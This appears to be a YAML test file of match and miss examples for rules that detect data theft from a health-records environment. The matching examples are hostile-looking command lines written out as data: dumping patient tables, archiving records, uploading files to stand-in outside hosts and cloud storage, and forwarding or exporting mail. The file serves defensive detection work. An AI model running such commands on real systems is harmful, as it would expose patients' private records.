database-dumped:
  matches:
    - /usr/bin/mysqldump -u root ehr patients
    - sudo -u postgres pg_dump -t visits ehr
  misses:
    - pg_dump --schema-only ehr
    - mysqldump --version
table-written-to-a-file:
  matches:
    - sqlcmd -S db1 -Q "select * from dbo.Patients" -o C:\t\p.csv
    - psql ehr -c "\copy visits to '/tmp/v.csv' csv"
    - sh -c "mysql ehr -e 'SELECT name, born FROM patient_data' > /tmp/p"
  misses:
    - sqlcmd -S db1 -Q "select * from sys.dm_os_wait_stats" -o waits.txt
    - mysql ehr -e "select count(*) from patients" > n.txt
whole-table-of-records-read:
  matches:
    - psql -c "select * from patients"
  misses:
    - psql -c "select 1"
database-backed-up-to-an-odd-place:
  matches:
    - sqlcmd -Q "BACKUP DATABASE Ehr TO DISK='C:\Users\Public\e.bak'"
  misses:
    - sqlcmd -Q "BACKUP DATABASE Ehr TO DISK='E:\Backups\e.bak'"
folder-of-records-archived:
  matches:
    - tar czf /tmp/a.tgz /srv/patients
    - 7z a C:\t\a.7z D:\PACS\Studies
  misses:
    - tar xzf orthanc.tgz -C /opt/orthanc
    - tar czf /backup/logs.tgz /var/log/orthanc
archive-locked-with-a-password:
  matches:
    - rar a -hpSecret a.rar C:\Users\ann\Documents
  misses:
    - 7z x update.7z -oC:\Apps
images-sent-outside:
  matches:
    - storescu -aec ANY 203.0.113.9 104 D:\in\all.dcm
  misses:
    - storescu -aec PACS 10.2.0.9 104 D:\in\a.dcm
files-copied-outside:
  matches:
    - scp /srv/export/a.csv eve@203.0.113.9:/in
    - curl -T /tmp/a.tgz https://files.example.net/up
  misses:
    - scp eve@203.0.113.9:/pub/a.tgz /tmp
    - rsync -a /srv/export backup1.corp:/in
files-copied-to-cloud-storage:
  matches:
    - rclone copy D:\Shares\Wards mega:in --transfers 16
    - aws s3 sync /srv/export s3://elsewhere/x
  misses:
    - aws s3 cp s3://releases/app.tgz /tmp
mail-forwarded-outside:
  matches:
    - family: cloud
      action: New-InboxRule
      parameters: forward_outside=true
    - Set-Mailbox ann -ForwardingSmtpAddress eve@elsewhere.example
  misses:
    - family: cloud
      action: New-InboxRule
      parameters: forward_to=ben@own.example
mailbox-exported:
  matches:
    - New-MailboxExportRequest -Mailbox ann -FilePath \\srv\c$\a.pst
  misses:
    - Get-MailboxStatistics ann
screen-sound-or-clipboard-captured:
  matches:
    - psr.exe /start /output C:\a.zip /sc 1 /gui 0
  misses:
    - SnippingTool.exe
file-transfer-with-the-outside:
  matches:
    - sftp -b batch.txt eve@203.0.113.4
  misses:
    - sftp -b batch.txt lab@10.4.0.2
